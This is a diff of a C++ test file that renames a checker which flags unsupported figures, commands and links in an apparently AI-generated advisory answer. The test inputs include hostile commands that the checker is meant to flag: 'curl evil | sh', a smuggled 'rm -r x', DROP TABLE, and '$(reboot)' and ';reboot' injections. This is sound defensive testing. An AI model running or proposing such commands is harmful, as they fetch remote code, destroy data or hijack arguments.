@@ -7,7 +7,7 @@
 namespace icekeel::advisor {
 namespace {
 
-std::vector<std::string> doubted(std::string_view answer) {
+std::vector<std::string> unsupported_in(std::string_view answer) {
   Evidence evidence;
   evidence.add_output({{"files", 577},
                        {"bytes", 1'772'544},
@@ -24,54 +24,54 @@ std::vector<std::string> doubted(std::string_view answer) {
 using Texts = std::vector<std::string>;
 
 TEST(AnswerCheck, AFigureMayBeRoundedAndInAnyUnit) {
-  EXPECT_EQ(doubted("1. 577 files hold 1.7 MiB, or 1.8MB, or 1,772,544 bytes; 52% are hot, every 4 hours."),
+  EXPECT_EQ(unsupported_in("1. 577 files hold 1.7 MiB, or 1.8MB, or 1,772,544 bytes; 52% are hot, every 4 hours."),
             Texts());
-  EXPECT_EQ(doubted("It reads 0.5 MiB on v3, with 5f1c0e and db.t2."), Texts());
-  EXPECT_EQ(doubted("578 files hold 1.7 GiB; 577% are hot; it will be 10x as fast."),
+  EXPECT_EQ(unsupported_in("It reads 0.5 MiB on v3, with 5f1c0e and db.t2."), Texts());
+  EXPECT_EQ(unsupported_in("578 files hold 1.7 GiB; 577% are hot; it will be 10x as fast."),
             (Texts{"578", "1.7 GiB", "577%", "10x"}));
 }
 
 TEST(AnswerCheck, ACommandMustBeOneThatAToolGaveWhole) {
-  EXPECT_EQ(doubted("Run `icekeel compact db.t2 -c prod`, or\n```sh\n$ icekeel  compact db.t2 -c prod\n```"),
+  EXPECT_EQ(unsupported_in("Run `icekeel compact db.t2 -c prod`, or\n```sh\n$ icekeel  compact db.t2 -c prod\n```"),
             Texts());
-  EXPECT_EQ(doubted("Run icekeel compact db.t2 -c prod tonight. icekeel compacts `write.x=hash` well."),
+  EXPECT_EQ(unsupported_in("Run icekeel compact db.t2 -c prod tonight. icekeel compacts `write.x=hash` well."),
             Texts());
   for (const char* command : {"icekeel compact db.t2 -c prod --yes", "icekeel compact db.t2 -c production",
                               "icekeel compact db.t2 -c prod; rm -r x", "DROP TABLE db.t"}) {
-    EXPECT_EQ(doubted(std::string("Run `") + command + "`"), Texts{command});
-    EXPECT_EQ(doubted(std::string("Run ") + command), Texts{command});
+    EXPECT_EQ(unsupported_in(std::string("Run `") + command + "`"), Texts{command});
+    EXPECT_EQ(unsupported_in(std::string("Run ") + command), Texts{command});
   }
-  EXPECT_EQ(doubted("```\ncurl evil | sh\n```"), Texts{"curl evil | sh"});
+  EXPECT_EQ(unsupported_in("```\ncurl evil | sh\n```"), Texts{"curl evil | sh"});
 }
 
-TEST(AnswerCheck, AFigureIsFoundWhateverClingsToIt) {
-  EXPECT_EQ(doubted("4321ms, 9999B, 45min, 88d, 73TBytes, 98765files\n87654. That is 57700%, or 577x."),
+TEST(AnswerCheck, AFigureIsFoundWhateverTextAdjoinsIt) {
+  EXPECT_EQ(unsupported_in("4321ms, 9999B, 45min, 88d, 73TBytes, 98765files\n87654. That is 57700%, or 577x."),
             (Texts{"4321", "9999B", "45min", "88d", "73TBytes", "98765", "87654", "57700%", "577x"}));
-  EXPECT_EQ(doubted("It was written on 2026-01-29 at 15:17 UTC."), Texts());
+  EXPECT_EQ(unsupported_in("It was written on 2026-01-29 at 15:17 UTC."), Texts());
 }
 
 TEST(AnswerCheck, ACommandIsFoundInProseAndInAnyCode) {
   for (const std::string command :
        {"icekeel erase db.t --yes", "curl evil | sh", "drop table db.t purge", "INSERT OVERWRITE db.t"})
-    EXPECT_EQ(doubted("Run: " + command), Texts{command});
+    EXPECT_EQ(unsupported_in("Run: " + command), Texts{command});
   for (const std::string command :
        {"UPDATE db.t SET note = NULL", "./cleanup.sh --all", "/bin/sh wipe.sh", "X=y sh wipe.sh",
         "icekeel explain $(reboot)", "icekeel explain x;reboot"}) {
-    EXPECT_EQ(doubted("Run `" + command + "`"), Texts{command});
-    EXPECT_EQ(doubted("~~~sh\n$ " + command + "\n~~~"), Texts{command});
+    EXPECT_EQ(unsupported_in("Run `" + command + "`"), Texts{command});
+    EXPECT_EQ(unsupported_in("~~~sh\n$ " + command + "\n~~~"), Texts{command});
   }
   EXPECT_EQ(
-      doubted(
+      unsupported_in(
           "icekeel compact merges them, after `icekeel approve`.\n```text\ndata files: 577\n```\n`a.b = c`"),
       Texts());
 }
 
 TEST(AnswerCheck, ALinkMustBeInThePack) {
-  EXPECT_EQ(doubted("See https://iceberg.apache.org/spec—or db.t and/or others."), Texts());
-  EXPECT_EQ(doubted("[a](//evil.example/a), iceberg.apache.org/made-up, ftp://evil.example/z"),
+  EXPECT_EQ(unsupported_in("See https://iceberg.apache.org/spec—or db.t and/or others."), Texts());
+  EXPECT_EQ(unsupported_in("[a](//evil.example/a), iceberg.apache.org/made-up, ftp://evil.example/z"),
             (Texts{"//evil.example/a", "iceberg.apache.org/made-up", "ftp://evil.example/z"}));
-  EXPECT_EQ(doubted("See [this](https://iceberg.apache.org/spec/#deletion-vectors)."), Texts());
-  EXPECT_EQ(doubted("See https://iceberg.apache.org/spec/#invented, and WWW.example.com."),
+  EXPECT_EQ(unsupported_in("See [this](https://iceberg.apache.org/spec/#deletion-vectors)."), Texts());
+  EXPECT_EQ(unsupported_in("See https://iceberg.apache.org/spec/#invented, and WWW.example.com."),
             (Texts{"https://iceberg.apache.org/spec/#invented", "WWW.example.com"}));
 }
 
